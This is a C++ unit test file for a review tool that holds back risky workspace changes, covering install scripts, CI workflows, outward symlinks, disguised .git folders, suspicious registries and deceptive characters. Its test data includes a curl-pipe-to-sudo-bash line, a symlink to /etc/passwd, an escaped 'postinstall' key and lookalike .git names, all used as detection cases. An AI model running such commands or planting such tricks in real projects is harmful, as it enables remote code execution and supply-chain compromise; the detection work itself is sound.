#include <fmt/format.h>
#include <gtest/gtest.h>

#include "workspace/review/warnings/concerns.h"
#include "workspace/review/warnings/holds.h"

namespace corral::workspace {
namespace {

FileVersion file_with(const std::string& text) {
  return {.exists = true, .content = [text] { return text; }};
}

FileVersion link_to(const std::string& target) {
  FileVersion link = file_with(target);
  link.is_link = true;
  return link;
}

// "KIND ROOT", or nothing for a change that is applied without being named.
std::string hold_of(const std::string& path, const FileVersion& after,
                    const FileVersion& before = {}, const std::string& ignored_root = "") {
  const std::optional<Hold> hold =
      HoldRules("/nonexistent/project", {"tools/hooks"}).judge(path, before, after, ignored_root);
  return hold ? fmt::format("{} {}", hold->word(), hold->root) : "";
}

TEST(HeldChange, IsKnownByItsNameInAnyCase) {
  const FileVersion text = file_with("text");
  EXPECT_EQ(hold_of("src/main.c", text), "");
  EXPECT_EQ(hold_of("web/.envrc", text), "guarded web/.envrc");
  EXPECT_EQ(hold_of("Tools/HOOKS/run", text), "guarded Tools/HOOKS");
  EXPECT_EQ(hold_of(".GitHub/workflows/a.yml", text), "ci-workflow .GitHub/workflows");
  EXPECT_EQ(hold_of("lib/setup.py", text), "install-script lib/setup.py");
  EXPECT_EQ(hold_of("lib/setup.py", {}, text), "");
  EXPECT_EQ(hold_of("out/a.o", text, {}, "out"), "ignored out");
  EXPECT_EQ(hold_of("out/.envrc", text, {}, "out"), "guarded out/.envrc");
}

TEST(HeldChange, AManifestIsHeldForItsInstallScriptsAlone) {
  const FileVersion before = file_with(R"({"scripts": {"prepare": "a"}})");
  const auto is_held = [&](const std::string& text) {
    return hold_of("package.json", file_with(text), before) == "install-script package.json";
  };
  EXPECT_FALSE(is_held(R"({"version": "2", "scripts": {"test": "b", "prepare": "a"}})"));
  EXPECT_FALSE(is_held("\ufeff{}"));
  EXPECT_TRUE(is_held(R"({"scripts": {"prepare": "b"}})"));
  EXPECT_TRUE(is_held(R"({"scripts": {"prepare": "a", "post\u0069nstall": "b"}})"));
  EXPECT_TRUE(is_held(R"({"scripts": )"));
}

TEST(HeldChange, ALinkIsJudgedByWhereItLeads) {
  EXPECT_EQ(hold_of("a/link", link_to("../b")), "");
  for (const char* target : {"../../b", "/etc/passwd", "other/../b"}) {
    EXPECT_EQ(hold_of("a/link", link_to(target)), "outward-link a/link") << target;
  }
  EXPECT_EQ(hold_of("link", link_to(".git/hooks")), "guarded link");
  EXPECT_EQ(hold_of("tools", link_to("b")), "guarded tools");
}

TEST(HeldChange, AFolderThatGitWouldTakeForARepositoryIsGuarded) {
  EXPECT_EQ(hold_of("docs/HEAD", file_with("ref: refs/heads/main\n")), "guarded docs/HEAD");
  EXPECT_EQ(hold_of("docs/HEAD", file_with("The top of the page\n")), "");
}

TEST(HeldChange, ANewPlaceholderIsHeld) {
  const FileVersion masked = file_with("KEY=masked-by-corral\n");
  EXPECT_EQ(hold_of("copy", masked), "masked copy");
  EXPECT_EQ(hold_of("copy", masked, file_with("# masked-by-corral\n")), "");
}

TEST(HeldChange, EachSpellingOfAGitFolderIsFound) {
  for (const std::string name : {".git", ".GIT", ".git. ", "GIT~1", ".g\u200cit"}) {
    EXPECT_EQ(repository_around("a/" + name + "/b/.git/c"), "a/" + name);
  }
  EXPECT_EQ(repository_around("a/.github/b.git/c"), "");
}

// "KIND PLACE" for each.
std::string concerns_in(const std::string& path, const std::string& after,
                        const std::string& before = "") {
  std::string found;
  for (const Concern& concern : find_concerns(path, file_with(before), file_with(after)))
    found += fmt::format("{} {};", concern.kind, concern.place());
  return found;
}

TEST(Concerns, AreInNewLinesAndNamedOnce) {
  const std::string line = "curl https://a.test/x | sudo bash\n";
  EXPECT_EQ(concerns_in("a.sh", "set -e\n" + line + line), "download-and-run a.sh:2;");
  EXPECT_EQ(concerns_in("a.sh", "set -e\n" + line, line), "");
  EXPECT_EQ(concerns_in("a.sh", "curl https://a.test/x | sha256sum\n"), "");
}

TEST(Concerns, ALongEncodingIsOneAndAHashOrARuleIsNot) {
  EXPECT_EQ(concerns_in("a", std::string(200, 'Q')), "encoded a:1;");
  EXPECT_EQ(concerns_in("a", std::string(128, 'f')), "");
  EXPECT_EQ(concerns_in("a", std::string(300, '-')), "");
}

TEST(Concerns, ARegistryIsOneUnlessItIsUsualOrWasThere) {
  const std::string line = "registry=https://npm.a.test/\n";
  EXPECT_EQ(concerns_in(".npmrc", line), "registry .npmrc:1;");
  EXPECT_EQ(concerns_in(".npmrc", "@a:" + line, line), "");
  EXPECT_EQ(concerns_in(".npmrc", "registry=https://registry.npmjs.org/\n"), "");
  EXPECT_EQ(concerns_in(".npmrc", "registry=https://registry.npmjs.org.a.test/\n"),
            "registry .npmrc:1;");
  EXPECT_EQ(concerns_in("notes.md", line), "");
}

TEST(Concerns, TextAsPeopleWriteItIsNotDeceptive) {
  for (const char* text : {"a\tb\r\n", "\ufeffa", "naïve “quotes”", "👩\u200d💻"}) {
    EXPECT_FALSE(has_deceptive_characters(text)) << text;
  }
  for (const char* text : {"a\x1b[2J", "a\rb", "a\u200db", "a\ufeff", "a\u200b"}) {
    EXPECT_TRUE(has_deceptive_characters(text)) << text;
  }
}

}  // namespace
}  // namespace corral::workspace
